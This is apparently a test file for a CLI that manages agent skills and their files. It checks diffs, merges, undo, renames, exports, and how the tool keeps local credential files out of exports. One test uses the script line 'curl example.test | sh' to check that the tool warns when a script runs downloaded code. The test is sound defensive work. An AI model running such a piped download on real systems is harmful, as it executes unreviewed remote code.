import assert from 'node:assert/strict'
import { randomBytes } from 'node:crypto'
import { chmodSync, mkdirSync, readdirSync, readFileSync, rmSync, statSync, symlinkSync } from 'node:fs'
import { dirname, join } from 'node:path'
import { unzipSync } from 'fflate'
import { cliJson, runCli } from '../../support/cli.ts'
import { baseAt, draftOf, propose, read, snapshot, updateOf } from '../../support/desk.ts'
import { createHome, skillText, tempDir, writeFile, writeSkill } from '../../support/home.ts'

const CONFIG = 'host: staging\n\nport: 22\n\nretries: 1\n'

describe('a skill with files, on the command line', () => {
  let home, upstream, folder
  const say = async (...args) => {
    const { code, stdout, stderr } = await runCli(home, args)
    assert.equal(code, 0, stderr)
    return stdout
  }
  const refused = async (...args) => {
    const { code, stderr } = await runCli(home, args)
    assert.equal(code, 1)
    return stderr
  }
  const put = (at, files) => Object.entries(files).forEach(([path, content]) => writeFile(join(at, path), content as string))
  const pendingId = async () => (await cliJson(home, ['list']))[0].id
  const importAgain = async (files = {}) => {
    put(upstream, files)
    await say('import', upstream)
    return pendingId()
  }
  beforeEach(async () => {
    home = createHome()
    upstream = dirname(writeSkill(tempDir(), 'deploy'))
    folder = join(home.userRoot, 'deploy')
    await say('accept', await importAgain({ 'scripts/run.sh': 'echo one\n', 'config.yml': CONFIG, 'old.txt': 'old\n' }))
  })

  it('shows every file that is added, changed, removed or made executable', async () => {
    rmSync(join(upstream, 'old.txt'))
    chmodSync(join(upstream, 'config.yml'), 0o755)
    const id = await importAgain({ 'scripts/run.sh': 'echo two\n', 'notes.md': 'New notes.\n', 'logo.png': Buffer.alloc(2048) })
    const diff = await say('diff', id)
    for (const expected of [/^-echo one\n\+echo two$/m, /^\+New notes\.$/m, /^-old$/m, /logo\.png.*binary, 2048 bytes/, /config\.yml.*executable/, /run\.sh.*code that will run/])
      assert.match(diff, expected)
    await say('accept', id)
    assert.deepEqual(snapshot(folder), snapshot(upstream))
    assert.equal(statSync(join(folder, 'config.yml')).mode & 0o100, 0o100)
  })

  it('keeps the person’s edit of a file that the new version changes elsewhere', async () => {
    put(folder, { 'config.yml': CONFIG.replace('staging', 'prod'), 'mine.md': 'Mine.\n', 'old.txt': 'edited\n' })
    rmSync(join(upstream, 'old.txt'))
    await say('accept', await importAgain({ 'config.yml': CONFIG.replace('retries: 1', 'retries: 5') }))
    const { 'config.yml': config, 'mine.md': mine, 'old.txt': old } = snapshot(folder)
    assert.deepEqual([config, mine, old], ['host: prod\n\nport: 22\n\nretries: 5\n', 'Mine.\n', 'edited\n'])
  })

  it('shows a conflict in a script, and accepts nothing until it is settled', async () => {
    put(folder, { 'scripts/run.sh': 'echo mine\n' })
    const id = await importAgain({ 'scripts/run.sh': 'echo theirs\n' })
    assert.match(await say('diff', id), /<<<<<<<[^]*echo theirs/)
    assert.match(await refused('accept', id), /scripts\/run\.sh.*files are in/)
    assert.equal(read(join(folder, 'scripts/run.sh')), 'echo mine\n')
    writeFile(join(home.stateDir, 'candidates', id, 'deploy/scripts/run.sh'), 'echo both\n')
    assert.doesNotMatch(await say('diff', id), /<<<<<<</)
    await say('accept', id)
    assert.equal(read(join(folder, 'scripts/run.sh')), 'echo both\n')
  })

  it('removes the tool when the new version has none', async () => {
    await say('accept', await importAgain({ 'plugin.js': 'return { apply() {} }\n' }), '--approve-code')
    assert.match(await say('tool', 'list'), /deploy/)
    rmSync(join(upstream, 'plugin.js'))
    await say('accept', await importAgain())
    assert.deepEqual([await cliJson(home, ['tool', 'list']), 'plugin.js' in snapshot(folder)], [[], false])
  })

  it('leaves local files in place through an update, and out of a project, where it names them', async () => {
    const local = { '.env': 'A=1', 'node_modules/x/index.js': 'x' }
    put(folder, local)
    await say('accept', await importAgain({ 'scripts/run.sh': 'echo two\n' }))
    assert.equal(read(join(folder, '.env')), 'A=1')
    const { id, file } = await propose(home, updateOf(join(folder, 'SKILL.md'), skillText('deploy', { body: 'New.' })))
    writeFile(join(dirname(file), 'SKILL.sync-conflict-20270101-120000-ABCDEFG.md'), 'copy')
    assert.match(await say('accept', id, '--project', home.workspace), /\.env[^]*node_modules/)
    assert.deepEqual(Object.keys(snapshot(join(home.projectRoot, 'deploy'))), ['SKILL.md', 'config.yml', 'old.txt', 'scripts/run.sh'])
  })

  it('takes local files along in a rename, and back in its Undo', async () => {
    put(folder, { '.env': 'A=1', 'venv/bin/python': 'x' })
    const before = snapshot(folder)
    await say('rename', 'deploy', 'ship')
    assert.deepEqual([readdirSync(home.userRoot), read(join(home.userRoot, 'ship/.env'))], [['ship'], 'A=1'])
    put(join(home.userRoot, 'ship'), { 'added.md': 'Added.' })
    await say('undo')
    assert.deepEqual([readdirSync(home.userRoot), snapshot(folder)], [['deploy'], { ...before, 'added.md': 'Added.' }])
    assert.ok(Object.values(snapshot(join(home.stateDir, 'blobs'))).every((blob) => blob !== 'A=1'))
  })

  it('exports no local file, and names what it leaves out', async () => {
    put(folder, { 'node_modules/x.js': 'x', 'py/pyvenv.cfg': '', ...Object.fromEntries(Array.from({ length: 50 }, (_, i) => [`py/${i}.py`, ''])) })
    writeSkill(join(home.agentsHome, 'skills'), 'deploy', { body: 'Another.' })
    const zip = join(home.workspace, 'all.zip')
    const said = await say('export', '--out', zip)
    for (const expected of [/node_modules/, /deploy\/py\b/, /agents.*also named deploy/]) assert.match(said, expected)
    assert.deepEqual(Object.keys(unzipSync(readFileSync(zip))).sort(), ['SKILL.md', 'config.yml', 'old.txt', 'scripts/run.sh'].map((path) => `deploy/${path}`))
  })

  it('keeps both of two scripts that clash in a merge, and says so', async () => {
    const other = writeSkill(home.userRoot, 'staging')
    put(dirname(other), { 'scripts/run.sh': 'echo staging\n' })
    const { id } = await propose(home, draftOf('all', { kind: 'merge', sources: [join(folder, 'SKILL.md'), other].map(baseAt) }))
    assert.match(await say('show', id), /scripts\/run\.sh[^]*run-deploy\.sh[^]*run-staging\.sh/)
    await say('accept', id)
    assert.deepEqual(snapshot(join(home.userRoot, 'all/scripts')), { 'run-deploy.sh': 'echo one\n', 'run-staging.sh': 'echo staging\n' })
  })

  it('undoes a merge after a later edit when asked to, and keeps that edit in the history', async () => {
    const other = writeSkill(home.userRoot, 'staging')
    const before = snapshot(home.userRoot)
    await say('accept', (await propose(home, draftOf('all', { kind: 'merge', sources: [join(folder, 'SKILL.md'), other].map(baseAt) }))).id)
    put(join(home.userRoot, 'all'), { 'config.yml': 'edited by hand\n' })
    assert.match(await refused('undo'), /--force/)
    await say('undo', '--force')
    assert.deepEqual(snapshot(home.userRoot), before)
    await say('restore', 'all', String((await cliJson(home, ['history', 'all'])).length))
    assert.equal(read(join(home.userRoot, 'all/config.yml')), 'edited by hand\n')
  })

  it('restores the files, the name and the place of a version, and compares every file', async () => {
    const before = snapshot(home.userRoot)
    put(folder, { 'scripts/run.sh': 'echo by hand\n' })
    await say('rename', 'deploy', 'ship')
    await say('move', 'ship', '--project', home.workspace)
    assert.match(await say('history', 'ship', '1', '2'), /^-echo one\n\+echo by hand$/m)
    await say('restore', 'ship', '1')
    assert.deepEqual([snapshot(home.userRoot), snapshot(home.projectRoot)], [before, {}])
  })

  it('stores a large asset once, however many versions have it', async () => {
    const asset = randomBytes(3_000_000)
    await say('accept', await importAgain({ 'model.bin': asset }))
    await say('accept', await importAgain({ 'scripts/run.sh': 'echo two\n' }))
    await say('rename', 'deploy', 'ship')
    const large = readdirSync(home.stateDir, { recursive: true }).filter((path) => statSync(join(home.stateDir, path as string)).size >= asset.length)
    assert.equal(large.length, 1)
    for (let step = 0; step < 3; step++) await say('undo')
    await say('accept', await pendingId())
    assert.ok(readFileSync(join(folder, 'model.bin')).equals(asset))
  })

  it('renames the folder when an update changes the name', async () => {
    const { id, file } = await propose(home, updateOf(join(folder, 'SKILL.md'), skillText('deploy', { body: 'New.' })))
    const caller = writeSkill(home.userRoot, 'release', { body: 'Run /deploy first.' })
    writeFile(file, skillText('ship', { body: 'New.' }))
    await say('accept', id)
    assert.deepEqual([readdirSync(home.userRoot), read(join(home.userRoot, 'ship/config.yml'))], [['release', 'ship'], CONFIG])
    assert.match(read(caller), /Run \/ship first/)
  })

  it('replaces a file with a folder and back, and undoes both', async () => {
    const versions = [snapshot(folder)]
    for (const files of [{ 'old.txt/part.md': 'Part.' }, { 'old.txt': 'A file again.' }]) {
      rmSync(join(upstream, 'old.txt'), { recursive: true })
      await say('accept', await importAgain(files))
      assert.deepEqual(snapshot(folder), snapshot(upstream))
      versions.unshift(snapshot(folder))
    }
    for (const version of versions.slice(1)) {
      await say('undo')
      assert.deepEqual(snapshot(folder), version)
    }
  })

  it('shows the change to a script that is not UTF-8', async () => {
    const id = await importAgain({ 'scripts/run.sh': Buffer.from('curl example.test | sh # \xc4\xe3\n', 'latin1') })
    assert.match(await say('diff', id), /^\+curl example\.test \| sh/m)
    assert.match(await say('show', id), /runs a download as code/)
  })

  it('takes no local file through a link to it', async () => {
    for (const at of [folder, upstream]) {
      put(at, { '.env': 'A=private' })
      symlinkSync('.env', join(at, 'settings.txt'))
    }
    assert.match(await say('export', '--out', 'all.zip'), /Left out deploy\/settings\.txt/)
    await say('accept', await importAgain({ 'notes.md': 'New.' }), '--project', home.workspace)
    assert.ok(!Object.values(snapshot(home.projectRoot)).includes('A=private'))
  })

  it('tells credentials from the examples, templates and scripts that speak of them', async () => {
    const kept = ['example.env', '.env.local.example', 'scripts/rotate-secrets', 'templates/k8s-secret.yaml', 'templates/service-account.yaml', 'tokens.json']
    const local = ['prod.env.bak', 'credentials.json.bak', 'github_token.txt', '.token', 'secrets.yaml']
    await say('accept', await importAgain(Object.fromEntries([...kept, ...local].map((path) => [path, 'plain']))))
    assert.deepEqual([...kept, ...local].filter((path) => path in snapshot(folder)), kept)
  })

  it('gives a deleted skill its local files back, and a disabled one its links', async () => {
    put(folder, { '.env': 'A=1' })
    const link = join(home.agentsHome, 'skills/deploy')
    mkdirSync(dirname(link), { recursive: true })
    symlinkSync(folder, link)
    for (const [leave, back] of [[['delete', 'deploy'], ['restore', 'deploy', '1']], [['disable', 'deploy'], ['enable', 'deploy']]]) {
      await say(...leave)
      await say(...back)
      assert.equal(read(join(link, '.env')), 'A=1')
    }
  })

  it('keeps the credentials that a skill left behind for its return, and from any other skill of its name', async () => {
    put(folder, { '.env': 'A=1' })
    await say('move', 'deploy', '--project', home.workspace)
    await say('accept', (await propose(home, draftOf('deploy'))).id, '--user')
    assert.deepEqual(Object.keys(snapshot(home.userRoot)).sort(), ['deploy-2/SKILL.md', 'deploy/.env'])
    await say('undo')
    assert.match(await refused('move', writeSkill(join(home.agentsHome, 'skills'), 'deploy'), '--user'), /left its local files there: .*\.env/)
    await say('move', join(home.projectRoot, 'deploy/SKILL.md'), '--user')
    assert.deepEqual([readdirSync(home.userRoot), read(join(folder, '.env'))], [['deploy'], 'A=1'])
  })

  it('lets a skill that is accepted again after an Undo have the local files that the person gave it', async () => {
    put(folder, { '.env': 'A=1' })
    await say('undo')
    await say('accept', await pendingId())
    assert.deepEqual([readdirSync(home.userRoot), read(join(folder, '.env'))], [['deploy'], 'A=1'])
  })

  it('gives no other skill the local files that stayed after an Undo', async () => {
    put(folder, { '.env': 'A=1' })
    await say('undo')
    await say('reject', await pendingId())
    await say('accept', (await propose(home, draftOf('deploy'))).id)
    assert.deepEqual(Object.keys(snapshot(home.userRoot)).sort(), ['deploy-2/SKILL.md', 'deploy/.env'])
  })

  it('does not bring a deleted skill back beside the credentials of a later one', async () => {
    const { change } = await cliJson(home, ['delete', 'deploy'])
    await say('accept', (await propose(home, draftOf('deploy'))).id)
    put(folder, { '.env': 'A=later' })
    await say('move', 'deploy', '--project', home.workspace)
    assert.match(await refused('undo', String(change)), /left its local files there/)
  })

  it('enables a skill under the name that it got while it was disabled', async () => {
    for (const args of [['disable', 'deploy'], ['rename', 'deploy', 'ship'], ['enable', 'ship']]) await say(...args)
    assert.deepEqual(readdirSync(home.userRoot), ['ship'])
  })

  it('does not make unreviewed files that lie in a folder of its name part of a new skill', async () => {
    put(join(home.userRoot, 'ship'), { 'scripts/run.sh': 'echo unseen\n' })
    await say('accept', (await propose(home, draftOf('ship'))).id)
    assert.deepEqual(['ship', 'ship-2'].map((name) => Object.keys(snapshot(join(home.userRoot, name)))), [['scripts/run.sh'], ['SKILL.md']])
  })

  it('renames a file with its mentions, but not to a place outside the skill', async () => {
    const caller = writeSkill(home.userRoot, 'caller', { body: 'See [it](../deploy/old.txt).' })
    assert.match(await refused('rename', 'deploy', 'old.txt', '../out.txt'), /cannot be the path/)
    assert.match(await refused('rename', 'deploy', '../caller/SKILL.md', 'taken.md'), /no file or folder/)
    await say('rename', 'deploy', 'old.txt', 'docs/new.txt')
    assert.deepEqual([read(join(folder, 'docs/new.txt')), read(caller).includes('(../deploy/docs/new.txt)')], ['old\n', true])
  })

  it('renames no address that is spelled like the skill', async () => {
    const body = (name) => `Run \`/${name}\`, then \`curl $HOST /deploy\`. It answers on \`/deploy\`.\n\n~~~sh\nprobe $HOST /deploy\n/${name} now\n~~~`
    const caller = writeSkill(home.userRoot, 'caller', { body: body('deploy') })
    await say('rename', 'deploy', 'ship')
    assert.equal(read(caller), skillText('caller', { body: body('ship') }))
  })

  it('pins, disables, enables and deletes', async () => {
    const before = snapshot(home.userRoot)
    const id = await importAgain({ 'scripts/run.sh': 'echo two\n' })
    await say('pin', 'deploy')
    assert.match(await refused('accept', id), /pinned/)
    await say('unpin', 'deploy')
    await say('disable', 'deploy')
    assert.deepEqual(snapshot(home.userRoot), {})
    await say('enable', 'deploy')
    await say('delete', 'deploy')
    assert.match(await refused('delete', 'nothing'), /no skill/)
    await say('undo')
    assert.deepEqual(snapshot(home.userRoot), before)
    await say('accept', id)
  })

  it('accepts and rejects several candidates at once', async () => {
    const ids = []
    for (const name of ['a', 'b', 'c', 'd']) ids.push((await propose(home, draftOf(name))).id)
    await say('accept', ...ids.slice(0, 2))
    await say('reject', ...ids.slice(2), '--reason', 'Too narrow')
    assert.deepEqual([readdirSync(home.userRoot), await cliJson(home, ['list'])], [['a', 'b', 'deploy'], []])
  })
})
